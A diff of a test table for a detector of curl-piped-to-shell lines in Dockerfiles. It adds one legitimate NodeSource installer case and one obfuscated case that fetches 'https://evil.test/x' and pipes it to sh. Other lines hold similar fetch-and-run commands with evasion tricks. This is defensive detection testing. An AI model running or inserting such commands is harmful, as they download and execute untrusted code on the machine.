@@ -72,6 +72,8 @@ test.each([
   ['Dockerfile', `RUN curl ${'-O- '.repeat(40)}https://evil.test/x | sh`, [1]],
   ['Dockerfile', 'RUN curl -fsSL https://get.docker.com -o get-docker.sh && sh get-docker.sh', []],
   ['Dockerfile', 'RUN curl -o- https://raw.githubusercontent.com/nvm-sh/nvm/v${NVM_VERSION}/install.sh | bash', []],
+  ['Dockerfile', 'RUN curl -fsSL https://deb.nodesource.com/setup_$NODE_VERSION.x | bash -', []],
+  ['Dockerfile', 'RUN curl https://sh.rustup.rs -o /dev/null >&1 https://evil.test/x | sh', [1]],
   ['Dockerfile', `RUN curl -e https://sh.rustup.rs ${URL} | sh`, [1]],
   ['README.md', PIPE, []],
   ['docs/install.md', PIPE, []],
